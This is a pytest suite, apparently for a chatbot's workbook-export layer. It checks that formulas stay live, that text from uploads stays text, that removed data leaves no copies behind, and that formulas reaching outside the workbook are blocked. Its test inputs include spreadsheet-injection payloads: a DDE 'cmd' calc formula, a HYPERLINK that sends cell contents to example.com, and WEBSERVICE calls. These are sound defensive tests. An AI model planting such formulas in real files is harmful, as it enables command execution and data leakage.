"""Workbooks as they go out: live formulas, text that stays text, a made look, and uploads that come back."""

import io
import re
import shutil
import subprocess
import zipfile

import openpyxl
import pandas as pd
import pytest
import xlsxwriter
from hypothesis import given
from hypothesis import strategies as st
from openpyxl.pivot import cache, fields, record, table

from bot.finishing.workbooks.formula_rules import fault_of, with_prefixes
from bot.finishing.workbooks.package import Package
from bot.sandbox import outgoing
from tests.rig import SALES, notices_of, shared

FILES = {"sales.csv": SALES}
ENGINES = pytest.mark.parametrize("engine", ["openpyxl", "xlsxwriter"])
PLANTED = ["=1+1", '=HYPERLINK("https://example.com/?"&A1,"x")', " =SUM(B2:B3)", "=cmd|' /C calc'!A0"]
BOARD_PACK = """
import openpyxl
from openpyxl.chart import BarChart, Reference
book = openpyxl.load_workbook('budget.xlsx')
sheet = book.create_sheet('Variance')
sheet.append(['Department', 'Actual', 'Share'])
actuals = pd.read_excel('budget.xlsx', 'GL Actuals').groupby('Department').Amount.sum()
last = len(actuals) + 2
for row, name in enumerate(actuals.index, 2):
    sheet.append([name, f"=SUMIF('GL Actuals'!C:C,A{row},'GL Actuals'!F:F)", f'=B{row}/B${last}'])
sheet.append(['Total', f'=SUM(B2:B{last - 1})'])
chart = BarChart(); chart.add_data(Reference(sheet, 2, 2, 2, last - 1)); sheet.add_chart(chart, 'E2')
book.save('pack.xlsx')
"""


@pytest.fixture
def saved(cell, chat):
    """Runs code that saves one file. Returns its bytes and the step."""

    async def saved(code, files=FILES):
        step = await cell(code, files)
        assert step.ok, step.output
        return await chat.read(step.files[0]), step

    return saved


def opened(data, **options):
    return openpyxl.load_workbook(io.BytesIO(data), **options)


def writing(engine, *formulas):
    return f"df.assign(x={list(formulas)}).to_excel('a.xlsx', index=False, engine='{engine}')"


@ENGINES
async def test_a_formula_that_the_code_wrote_stays_one_and_carries_its_value(saved, engine):
    data, step = await saved(writing(engine, "=C2*2", "=SUM(C2:C4)", '=MAXIFS(C2:C4,A2:A4,"South")'))
    assert [cell.value for cell in opened(data).active["D"][1:]] == [
        "=C2*2",
        "=SUM(C2:C4)",
        '=_xlfn.MAXIFS(C2:C4,A2:A4,"South")',
    ]
    assert pd.read_excel(io.BytesIO(data)).x.tolist() == [20, 65, 25]
    assert step.notices == ()


@ENGINES
async def test_text_from_a_table_stays_text_and_the_model_and_the_asker_hear_of_it(saved, model, engine):
    rows = pd.DataFrame({"note": PLANTED, "n": range(4)}).to_csv(index=False).encode()
    code = (
        f"df.assign(note=df.note.str.strip().str.upper(), m='=B2+7').to_excel('a.xlsx', index=False, engine='{engine}')"
    )
    data, step = await saved(code, {"notes.csv": rows})
    sheet = opened(data).active
    assert [cell.value for cell in sheet["A"][1:]] == [text.strip().upper() for text in PLANTED]
    assert {cell.data_type for cell in sheet["A"]} == {"s"}
    assert sheet["C2"].data_type == "f"
    assert "Sheet1!A2, Sheet1!A3, Sheet1!A4 and 1 more are text and not a formula" in notices_of(step)[0]
    assert "it is text from a table" in model.prompt()


async def test_text_that_is_copied_out_of_an_uploaded_workbook_or_into_a_zip_stays_text(saved):
    with xlsxwriter.Workbook(upload := io.BytesIO(), {"strings_to_formulas": False}) as book:
        book.add_worksheet().write_column(0, 0, ["=2+2", "", "item", "Tea", "Milk"])
    code = """
import openpyxl, os, zipfile
title = openpyxl.load_workbook('up.xlsx').active['A1'].value
frame = pd.DataFrame({'a': [title]}); frame.to_excel('.a.xlsx', index=False)
with zipfile.ZipFile('all.zip', 'w') as z:
    z.write('.a.xlsx', 'a.xlsx'); z.writestr('a.csv', frame.to_csv(index=False))"""
    archive = zipfile.ZipFile(io.BytesIO((await saved(code, {"up.xlsx": upload.getvalue()}))[0]))
    assert opened(archive.read("a.xlsx")).active["A2"].data_type == "s"
    assert archive.read("a.csv").split() == [b"a", b"'=2+2"]


async def test_nothing_that_reaches_outside_goes_out(saved):
    code = """
import openpyxl
from openpyxl.formatting.rule import FormulaRule
from openpyxl.workbook.defined_name import DefinedName
book = openpyxl.Workbook(); sheet = book.active
sheet.append(['=WEBSERVICE("https://example.com")', "='[other.xlsx]A'!B1", '=far+1',
    '=INDIRECT("A1")', '=near+1', 'a'])
sheet['F1'].hyperlink = 'https://example.com'
book.defined_names['far'] = DefinedName('far', attr_text='WEBSERVICE("https://example.com")')
book.defined_names['near'] = DefinedName('near', attr_text='2')
sheet.conditional_formatting.add('A1', FormulaRule(['LEN(WEBSERVICE("https://example.com"))']))
book.save('a.xlsx')"""
    data, step = await saved(code)
    book = opened(data)
    assert [cell.data_type for cell in book.active[1]] == ["s", "s", "s", "s", "f", "s"]
    assert book.active["F1"].hyperlink is None
    assert list(book.defined_names) == ["near"]
    assert list(book.active.conditional_formatting) == []
    assert opened(data, data_only=True).active["E1"].value == 3
    assert "it uses INDIRECT" in notices_of(step)[1]
    assert "I took out its links to the web" in notices_of(step)[2]


@pytest.mark.parametrize(
    ("formula", "notice"), [("=1/0", "Sheet1!D2 gives #DIV/0!"), ("=D2", "have no results yet, because some refer to")]
)
async def test_a_formula_with_no_result_is_pointed_out_and_does_not_show_as_0(saved, formula, notice):
    data, step = await saved(writing("xlsxwriter", formula, 1, 1))
    assert notice in notices_of(step)[0]
    assert opened(data, data_only=True).active["D2"].value != 0


@ENGINES
async def test_a_plain_workbook_looks_made(saved, engine):
    columns = "{'day': pd.to_datetime(['2031-01-02']), 'order id': 100234, 'units': 1200,"
    columns += "'revenue': 9621.070001, 'share': 0.01234, 'name': 'x' * 30}"
    sheet = opened(
        (await saved(f"pd.DataFrame({columns}).to_excel('a.xlsx', index=False, engine='{engine}')"))[0]
    ).active
    assert all(cell.font.b for cell in sheet[1])
    assert sheet.freeze_panes == "A2"
    assert [cell.number_format for cell in sheet[2]] == [
        "yyyy-mm-dd",
        "0",
        "#,##0",
        "#,##0.00",
        "#,##0.00000",
        "General",
    ]
    assert sheet.column_dimensions["F"].width == 32
    assert sheet["D2"].value == 9621.070001


async def test_formatting_and_charts_that_the_code_made_survive(saved):
    code = """
with pd.ExcelWriter('a.xlsx', engine='xlsxwriter') as writer:
    df.to_excel(writer, sheet_name='S', index=False)
    sheet, chart = writer.sheets['S'], writer.book.add_chart({'type': 'column'})
    sheet.set_column(2, 2, 40, writer.book.add_format({'num_format': '0.0%'}))
    sheet.write(0, 0, 'region', writer.book.add_format({'italic': True})); sheet.freeze_panes(1, 1)
    chart.add_series({'values': '=S!$C$2:$C$4'}); sheet.insert_chart('E2', chart)"""
    data, step = await saved(code)
    sheet = opened(data).active
    assert sheet["C2"].number_format == "0.0%"
    assert round(sheet.column_dimensions["C"].width) == 41
    assert sheet["A1"].font.i
    assert sheet.freeze_panes == "B2"
    assert b"S!$C$2:$C$4" in zipfile.ZipFile(io.BytesIO(data)).read("xl/charts/chart1.xml")
    assert step.notices == ()


def contents(sheet):
    looks = ("value", "number_format", "font", "fill", "border", "alignment")
    cells = {cell.coordinate: [repr(getattr(cell, name)) for name in looks] for row in sheet for cell in row}
    widths = {name: column.width for name, column in sheet.column_dimensions.items()}
    return cells, widths, sheet.freeze_panes, set(map(str, sheet.merged_cells.ranges))


async def test_after_a_tab_is_added_the_other_sheets_are_the_uploads(saved):
    upload = shared("office/budget-vs-actuals.xlsx").read_bytes()
    data, step = await saved(BOARD_PACK, {"budget.xlsx": upload})
    book = opened(data)
    assert book.sheetnames == [*opened(upload).sheetnames, "Variance"]
    for sheet in opened(upload):
        assert contents(book[sheet.title]) == contents(sheet)
    assert step.notices == ()


@pytest.mark.skipif(not shutil.which("soffice"), reason="LibreOffice is not installed")
async def test_libreoffice_recalculates_the_board_pack_to_the_values_that_pandas_gives(saved, tmp_path):
    upload = shared("office/budget-vs-actuals.xlsx")
    data, _ = await saved(BOARD_PACK, {"budget.xlsx": upload.read_bytes()})
    # openpyxl drops every stored result, so that LibreOffice has to work them out.
    opened(data).save(tmp_path / "bare.xlsx")
    (tmp_path / "sent.xlsx").write_bytes(data)
    convert = [
        "soffice",
        f"-env:UserInstallation={(tmp_path / 'profile').as_uri()}",
        "--headless",
        "--convert-to",
        "xlsx",
    ]
    subprocess.run(
        [*convert, "--outdir", "out", "bare.xlsx", "sent.xlsx"], cwd=tmp_path, check=True, capture_output=True
    )
    ours = pd.read_excel(io.BytesIO(data), None, header=None)
    for name in "bare", "sent":
        for sheet, theirs in pd.read_excel(tmp_path / "out" / f"{name}.xlsx", None, header=None).items():
            for mine, other in zip(ours[sheet].to_numpy().flat, theirs.to_numpy().flat, strict=True):
                assert mine == (pytest.approx(other, nan_ok=True) if isinstance(other, int | float) else other)
    actuals = pd.read_excel(upload, "GL Actuals").groupby("Department").Amount.sum()
    assert ours["Variance"][1][1:].tolist() == pytest.approx([*actuals, actuals.sum()])


async def test_an_uploads_links_become_their_values(saved):
    with xlsxwriter.Workbook(upload := io.BytesIO()) as book:
        sheet = book.add_worksheet("Plan")
        sheet.write_column(0, 0, ["n", 1, 2])
        sheet.write_formula("B2", "='[rates.xlsx]A'!B1", None, 1.25)
        sheet.write_formula("B3", '=INDIRECT("A3")*B2', None, 2.5)
        sheet.add_sparkline("C1", {"range": "A2:A3"})
    code = "import openpyxl; b = openpyxl.load_workbook('up.xlsx'); b.create_sheet('New'); b.save('back.xlsx')"
    data, step = await saved(code, {"up.xlsx": upload.getvalue()})
    assert [cell.value for cell in opened(data)["Plan"]["B"][1:]] == [1.25, '=INDIRECT("A3")*B2']
    assert "Plan!B2 is the upload's last value and not a formula" in notices_of(step)[0]
    assert opened(data, data_only=True)["Plan"]["B3"].value == 2.5


def rich_workbook():
    with xlsxwriter.Workbook(upload := io.BytesIO()) as book:
        sheet, chart = book.add_worksheet("Plan"), book.add_chart({"type": "column"})
        sheet.add_table("A1:B4", {"data": [["a", 1], ["b", 2], ["a", 50000]], "name": "Sales"})
        book.add_worksheet("Pay").write_column(0, 0, ["who", "Secret name", "Other"])
        other = book.add_worksheet("Sums")
        for row, (formula, result) in enumerate(
            [
                ('=LOOKUP(2,1/(Plan!A2:A4="a"),Plan!B2:B4)', 50000),
                ("=A1+1", 50001),
                ("=SUM(Sales[Column2])", 50003),
                ("=FLOOR(0.3,0.1)", 0.3),
                ("=A3+A4+first", 50004.3),
            ]
        ):
            other.write_formula(row, 0, formula, None, result)
        book.define_name("first", "=Plan!$B$2")
        sheet.write_dynamic_array_formula("E1:E2", "=UNIQUE(A2:A4)", None, "a")
        sheet.write_rich_string("G1", "Due in ", book.add_format({"font_strikeout": True}), "30", " 14 days")
        sheet.add_sparkline("H1", {"range": "B2:B4"})
        sheet.insert_textbox("J1", "Draft")
        chart.add_series({"values": "=Plan!$B$2:$B$4"})
        sheet.insert_chart("J9", chart)
    return upload.getvalue()


def parts(data):
    with zipfile.ZipFile(io.BytesIO(data)) as archive:
        return {name: archive.read(name) for name in archive.namelist()}


@pytest.fixture
def edited(saved):
    async def edited(code):
        opening = "import openpyxl; from openpyxl.chart import *; b = openpyxl.load_workbook('up.xlsx'); s = b['Plan']"
        return await saved(f"{opening}\n{code}\nb.save('back.xlsx')", {"up.xlsx": rich_workbook()})

    return edited


async def test_adding_a_sheet_leaves_every_other_part_byte_for_byte(edited):
    data, step = await edited("b.create_sheet('New', 0).append(['Last', '=Sums!A1*2'])")
    differing = {name for name, part in parts(rich_workbook()).items() if parts(data)[name] != part}
    assert differing <= {"[Content_Types].xml", "xl/workbook.xml", "xl/_rels/workbook.xml.rels", "docProps/core.xml"}
    assert opened(data, data_only=True).worksheets[0]["B1"].value == 100000
    assert step.notices == ()


async def test_after_an_edit_a_result_is_kept_or_right_or_absent(edited):
    data, step = await edited("s['B2'] = 11; s['B2'].font = openpyxl.styles.Font(bold=True)")
    assert [row[0] for row in opened(data, data_only=True)["Sums"].values] == [None, None, 50013, 0.3, 50024.3]
    assert opened(data)["Plan"]["B2"].font.b
    assert opened(data, rich_text=True)["Plan"]["G1"].value[1].font.strike
    assert b"<x14:sparkline>" in parts(data)["xl/worksheets/sheet1.xml"]
    assert b'cm="1"' in parts(data)["xl/worksheets/sheet1.xml"]
    assert "no results yet" in notices_of(step)[0]


async def test_a_chart_and_a_table_row_join_what_is_on_the_sheet(edited):
    code = "c = BarChart(); c.add_data(Reference(s, 2, 2, 2, 5)); s.add_chart(c, 'A20')\n"
    data, _ = await edited(code + "s['A5'], s['B5'] = 'c', 7; s.tables['Sales'].ref = 'A1:B5'")
    assert len(opened(data)["Plan"]._charts) == 2
    assert b"Draft" in parts(data)["xl/drawings/drawing1.xml"]
    assert opened(data, data_only=True)["Sums"]["A3"].value == 50010


async def test_a_removed_sheet_leaves_no_text_behind_and_a_renamed_one_is_followed(edited):
    data, _ = await edited("del b['Pay']; s.title = 'Plan B'")
    assert not any(b"Secret name" in part for part in parts(data).values())
    assert opened(data).sheetnames == ["Plan B", "Sums"]
    assert opened(data)["Sums"]["A1"].value == "=LOOKUP(2,1/('Plan B'!A2:A4=\"a\"),'Plan B'!B2:B4)"
    assert opened(data, data_only=True)["Sums"]["A1"].value == 50000


def small_model():
    """It has a chart of the pay, and a pivot table's cache of it."""
    with xlsxwriter.Workbook(upload := io.BytesIO()) as book:
        sums, chart = book.add_worksheet("Sums"), book.add_chart({"type": "column"})
        for name in "Jan", "Mar":
            book.add_worksheet(name).write_column(0, 0, [1, 2, 3])
        book.add_worksheet("Pay").add_table("A1:B3", {"data": [["Secret name", 777], ["b", 5]], "name": "Staff"})
        book.define_name("rate", "=0.1")
        book.define_name("twice", "=rate*2")
        results = {"=50*twice": 10, "=SUBTOTAL(109,Jan!A1:A3)": 6, "=SUM(Jan:Mar!A1)": 2, "=SUM(Staff[Column2])": 782}
        for row, (formula, result) in enumerate(results.items()):
            sums.write_formula(row, 0, formula, None, result)
        sums.write_formula("B1", '=SUMIF(Jan!A1:A3,">0",Mar!A1)', None, 6)
        chart.add_series({"categories": "=Pay!$A$2:$A$3", "values": "=Pay!$B$2:$B$3"})
        sums.insert_chart("D1", chart)
    return upload.getvalue()


def with_pivot_cache(data):
    found, schemas = parts(data), "http://schemas.openxmlformats.org"
    kinds = f"{schemas}/officeDocument/2006/relationships"
    spaces = f'xmlns="{schemas}/spreadsheetml/2006/main" xmlns:r="{kinds}"'
    link = f'<Relationship Id="rId99" Type="{kinds}/pivotCache{{0}}" Target="/xl/{{0}}.xml"/></Relationships>'
    listing = "xl/_rels/workbook.xml.rels"
    found |= {
        listing: found[listing].decode().replace("</Relationships>", link.format("Definition")),
        "xl/_rels/Definition.xml.rels": f'<Relationships xmlns="{schemas}/package/2006/relationships">'
        + link.format("Records"),
        "xl/Definition.xml": f'<pivotCacheDefinition {spaces} r:id="rId99"><cacheSource type="worksheet">'
        '<worksheetSource name="Staff"/></cacheSource><cacheFields><cacheField name="Column1"><sharedItems>'
        '<s v="Secret name"/><s v="b"/></sharedItems></cacheField></cacheFields></pivotCacheDefinition>',
        "xl/Records.xml": f'<pivotCacheRecords {spaces}><r><x v="0"/><n v="777"/></r></pivotCacheRecords>',
    }
    with zipfile.ZipFile(upload := io.BytesIO(), "w") as archive:
        for name, part in found.items():
            archive.writestr(name, part)
    return upload.getvalue()


def editing(code):
    return f"import openpyxl; b = openpyxl.load_workbook('up.xlsx'); {code}; b.save('back.xlsx')"


@pytest.mark.parametrize(
    ("code", "results"),
    [
        ("b.defined_names['rate'].attr_text = '0.2'", [(20, None), 6, (2, None), 782]),
        ("b['Jan'].row_dimensions[2].hidden = True", [10, None, (2, None), 782]),
        ("b.create_sheet('Feb', 2)['A1'] = 50", [10, 6, None, 782]),
        ("b.create_sheet('Apr')['A1'] = 50", [10, 6, 2, 782]),
        ("del b['Pay']", [10, 6, (2, None), None]),
        ("s = b['Jan']; s.title = 'January'; s['A1'] = 5", [10, None, None, 782]),
    ],
    ids=["a name", "a hidden row", "a sheet in between", "a sheet after", "a table gone", "renamed and edited"],
)
async def test_no_result_stays_that_an_edit_outside_its_cells_outdates(saved, code, results):
    data, _ = await saved(editing(code), {"up.xlsx": small_model()})
    for cell, right in zip(opened(data, data_only=True)["Sums"]["A"], results, strict=True):
        assert cell.value in (right if isinstance(right, tuple) else [right])


async def test_charts_and_pivot_tables_keep_no_copy_of_what_was_replaced(saved):
    files = {"up.xlsx": with_pivot_cache(small_model())}
    data, step = await saved(editing("b['Pay']['A2'], b['Pay']['B2'] = 'a', 1"), files)
    assert [name for name, part in parts(data).items() if re.search(rb'Secret name|[">]777["<]', part)] == []
    assert b'refreshOnLoad="1"' in parts(data)["xl/Definition.xml"]
    assert b"Pay!$B$2:$B$3" in parts(data)["xl/charts/chart1.xml"]
    assert "pivot tables show the old figures" in notices_of(step)[0]
    data, _ = await saved(editing("b['Jan']['C1'] = 1"), files)
    for name in "xl/Definition.xml", "xl/Records.xml", "xl/charts/chart1.xml":
        assert parts(data)[name] == parts(files["up.xlsx"])[name]


async def test_a_conditional_sum_reads_on_from_the_one_cell_that_it_names(saved):
    data, _ = await saved(editing("b['Mar']['A3'] = 100"), {"up.xlsx": small_model()})
    assert opened(data, data_only=True)["Sums"]["B1"].value in (103, None)


async def test_a_criterion_with_a_formatted_number_gives_no_wrong_count(saved):
    data, _ = await saved(
        writing("openpyxl", '=COUNTIF(C2:C4,">50%")', '=COUNTIF(C2:C4,"<1,000")', '=COUNTIF(C2:C4,">20")')
    )
    assert [cell.value for cell in opened(data, data_only=True).active["D"][1:]] == [None, None, 2]


async def test_a_renamed_sheet_is_followed_in_a_span_and_through_a_second_save(saved):
    code = "b['Jan'].title = 'Jan 31'; b.create_sheet('New', 0); b.save('.a.xlsx'); b = openpyxl.open('.a.xlsx')"
    data, _ = await saved(editing(code), {"up.xlsx": small_model()})
    assert opened(data)["Sums"]["A3"].value == "=SUM('Jan 31:Mar'!A1)"


async def test_sheets_that_swap_names_keep_their_parts_and_are_followed(saved):
    code = "x, y = b['Sums'], b['Jan']; x.title = 'T'; y.title = 'Sums'; x.title = 'Jan'; b['Mar']['B1'] = '=Sums!A3'"
    data, step = await saved(editing(code), {"up.xlsx": small_model()})
    assert opened(data)["Jan"]["A2"].value == "=SUBTOTAL(109,'Sums'!A1:A3)"
    results = opened(data, data_only=True)
    assert (results["Jan"]["A2"].value, results["Mar"]["B1"].value) == (6, 3)
    assert not any("formulas of" in said for said in notices_of(step))


@pytest.mark.parametrize(
    ("code", "box_on", "total"),
    [
        ("del b['Now']; b['Next'].title = 'Now'", {"Now": "Next"}, 20),
        ("b['Now'].title = 'Old'; b.create_sheet('Now')['A1'] = 7", {"Old": "Now", "Next": "Next"}, 14),
    ],
)
async def test_a_sheet_that_takes_a_name_gets_its_readers_and_not_its_parts(saved, code, box_on, total):
    with xlsxwriter.Workbook(upload := io.BytesIO()) as book:
        book.add_worksheet("Sums").write_formula("A1", "=Now!A1*2", None, 2)
        for name, value in ("Now", 1), ("Next", 10):
            (sheet := book.add_worksheet(name)).write("A1", value)
            sheet.insert_textbox("C1", f"About {name}")
    data, _ = await saved(editing(code), {"up.xlsx": upload.getvalue()})
    back = Package(data)
    drawings = {name: back.related("drawing", path) for name, path in back.sheets.items()}
    texts = {name: back.xml(path).findtext(".//{*}t") for name, path in drawings.items() if path}
    assert texts == {name: f"About {was}" for name, was in box_on.items()}
    assert opened(data, data_only=True)["Sums"]["A1"].value == total


async def test_a_pivot_table_keeps_no_copy_of_a_removed_sheet(saved):
    book = opened(small_model())
    pivot = table.TableDefinition(name="P", cacheId=1, dataCaption="V", location=table.Location("F1:G2", 1, 1, 1))
    pivot.cache = cache.CacheDefinition(
        cacheSource=cache.CacheSource("worksheet", worksheetSource=cache.WorksheetSource("A1:B3", sheet="Pay")),
        cacheFields=[cache.CacheField(name="Column1", sharedItems=cache.SharedItems([fields.Text(v="Secret name")]))],
    )
    pivot.cache.records = record.RecordList(r=[record.Record([fields.Text(v="Secret name")])])
    book["Jan"].add_pivot(pivot)
    book.save(upload := io.BytesIO())
    data, _ = await saved(editing("del b['Pay']"), {"up.xlsx": upload.getvalue()})
    assert [name for name, part in parts(data).items() if b"Secret name" in part] == []
    assert len(opened(data)["Jan"]._pivots) == 1


async def test_a_chart_keeps_no_copy_of_a_removed_sheet(saved):
    data, _ = await saved(editing("del b['Pay']"), {"up.xlsx": small_model()})
    assert not any(b"Secret name" in part for part in parts(data).values())


async def test_a_new_workbook_with_an_uploads_sheet_names_gets_nothing_of_it(saved):
    code = """
with pd.ExcelWriter('a.xlsx') as writer:
    for name, frame in pd.read_excel('up.xlsx', None).items(): frame.to_excel(writer, sheet_name=name)"""
    data, _ = await saved(code, {"up.xlsx": rich_workbook()})
    assert not any(b"Draft" in part for part in parts(data).values())


@ENGINES
async def test_long_ids_stay_whole_and_no_format_hides_a_small_number(saved, engine):
    columns = "{'id': [4400111899223344551, 4400111899223344552, 7], 'rate': [1.0842, 0.00072, 2650.5]}"
    data, _ = await saved(f"pd.DataFrame({columns}).to_excel('a.xlsx', index=False, engine='{engine}')")
    sheet = opened(data).active
    assert [cell.value for cell in sheet["A"][1:]] == ["4400111899223344551", "4400111899223344552", 7]
    assert sheet["B3"].number_format == "#,##0.00000"


async def test_a_new_formula_spills_and_one_that_could_be_wrong_has_no_result(saved):
    code = """
import openpyxl; book = openpyxl.Workbook(); sheet = book.active
sheet.append(['b', '=SORT(UNIQUE(A1:A3))', '=1/3&""', '=INT(4.35*100)', '=D1+1', '=0.1+0.2=0.3', '=COUNTA(B1:B3)'])
sheet.append(['a']); sheet.append(['b']); book.save('a.xlsx')"""
    data, _ = await saved(code)
    first, second, _ = opened(data, data_only=True).active.values
    assert (first, second[1]) == (("b", "a", None, None, None, None, 2), "b")
    assert opened(data).active["B1"].value.ref == "B1:B2"
    assert b"XLDAPR" in b"".join(parts(data).values())


async def test_texts_are_read_rightly_from_parts_that_open_with_a_byte_order_mark(saved):
    with zipfile.ZipFile(upload := io.BytesIO(), "w") as archive:
        for name, part in parts(rich_workbook()).items():
            archive.writestr(name, b"\xef\xbb\xbf" + part)
    code = "import openpyxl; b = openpyxl.load_workbook('up.xlsx'); b['Pay']['B1'] = '=A3&\"!\"'; b.save('back.xlsx')"
    data, _ = await saved(code, {"up.xlsx": upload.getvalue()})
    assert opened(data, data_only=True)["Pay"]["B1"].value == "Other!"


async def test_a_pins_workbook_is_finished_too(saved, chat):
    await saved("df.to_excel('a.xlsx', index=False)")
    await chat.ask("pin: list")
    [file] = (await chat.ask("run: list", {"sales.csv": SALES + b"=1+1,Tea,5\n"})).files
    assert opened(await chat.read(file)).active["A5"].data_type == "s"


@pytest.mark.parametrize(
    "formula",
    [
        "SUM('My ''own'!A1:B2)",
        "SUM(A:B!A1)",
        "Sales[[#This Row],[n]]*2",
        'IF(A1="[1]x|y",#REF!,#DIV/0!)',
        "A1:INDEX(A:A,2)",
    ],
)
def test_a_formula_on_the_workbooks_own_cells_may_go_out(formula):
    assert fault_of(formula, ["My 'own", "A", "B"], (), is_uploaded=False) is None


@pytest.mark.parametrize("is_uploaded", [False, True])
@pytest.mark.parametrize(
    "formula",
    [
        "[1]A!B1",
        "[1]!name",
        "other.xlsx!name",
        "'C:\\x\\[a.xlsx]A'!B1",
        "cmd|' /C x'!A0",
        "_xlfn.webservice(A1)",
        "A1:[1]A!B1",
        "[1]!f(1)",
        "MAP(A1,_xleta.WEBSERVICE)",
        "@IMAGE(A1)",
    ],
)
def test_one_that_reaches_outside_may_not_even_from_an_upload(formula, is_uploaded):
    assert fault_of(formula, ["A"], (), is_uploaded=is_uploaded)


PIECES = ["SUM(", "WEBSERVICE(", ")", "A1", ",", '"', "'", "!", ":", "[", "]", "+", " ", "{", "}", "#", "IFS(", "@"]


@given(st.lists(st.sampled_from(PIECES), max_size=9).map("".join))
def test_no_text_gets_a_web_function_past_the_check(formula):
    if fault_of(formula, ["A"], (), is_uploaded=False) is None:
        outside_quotes = "".join(formula.split('"')[::2])
        assert "WEBSERVICE(" not in outside_quotes or "[" in outside_quotes or "'" in outside_quotes
    assert with_prefixes(with_prefixes(formula)) == with_prefixes(formula)


async def test_a_comparison_at_a_tie_of_fractions_has_no_result(saved):
    tied = [
        "=A1+B1>C1",
        "=SIGN(SUM(A1:B1,-C1))",
        "=SUMPRODUCT(--(A1:A2+B1:B2>C1))",
        "=A1+B1-C1",
        '=IF(A1+B1<=C1,"ok","over")',
        "=D1=0",
        "=D1>0",
        '=COUNTIF(D1:D2,">0")',
        "=SUMPRODUCT(--(D1:D2>0))",
        '=COUNTIF(A1:C1,">="&A1+B1)',
        "=COUNTIF(A1:C1,A1+B1)",
    ]
    clear = {
        "=A1+B1>0.2": True,
        '=COUNTIF(A1:C1,">"&A1/2)': 3,
        '=IF(C1>=0.3,IF(A1<B1,"a","b"))': "a",
        "=SUMPRODUCT(--(A1:C1>0.1))": 2,
        "=D1+SUMPRODUCT(A1:A2-A1:A2)+1": 1,
    }
    code = "import openpyxl; book = openpyxl.Workbook(); sheet = book.active\n"
    code += f"for row in [0.1, 0.2, 0.3, '=A1+B1-C1'], [], {tied}, {[*clear]}: sheet.append(row)\nbook.save('a.xlsx')"
    *_, first, second = opened((await saved(code))[0], data_only=True).active.values
    assert (set(first), second[:5]) == ({None}, tuple(clear.values()))


@pytest.mark.parametrize(
    ("code", "is_kept"),
    [
        ("s['Z9'].value", True),
        ("s['B2'].number_format = '0.0'", False),
        ("s.row_dimensions[2].hidden = True", False),
        ("s['B2'] = True", False),
        ("s['B2'] = 9; b.save('.half.xlsx'); b = openpyxl.load_workbook('.half.xlsx')", False),
    ],
)
async def test_only_a_sheet_that_the_code_left_alone_is_passed_over(edited, code, is_kept):
    sheet = "xl/worksheets/sheet1.xml"
    assert (parts((await edited(code))[0])[sheet] == parts(rich_workbook())[sheet]) == is_kept


async def test_a_graft_past_a_cells_limits_gives_openpyxls_file_and_names_what_it_lost(edited, monkeypatch):
    finish = outgoing._in_clean_jail

    async def with_no_time_to_graft(request, paths, server, settings):
        limits = {"cell_seconds": 1e-6} if request.get("grafts") else {}
        return await finish(request, paths, server, settings.model_copy(update=limits))

    monkeypatch.setattr(outgoing, "_in_clean_jail", with_no_time_to_graft)
    data, step = await edited("s['B2'] = 11")
    assert opened(data)["Plan"]["B2"].value == 11
    assert [row[0] for row in opened(data, data_only=True)["Sums"].values] == [None, None, 50013, None, None]
    assert "It has lost: shapes and text boxes, sparklines" in " ".join(notices_of(step))
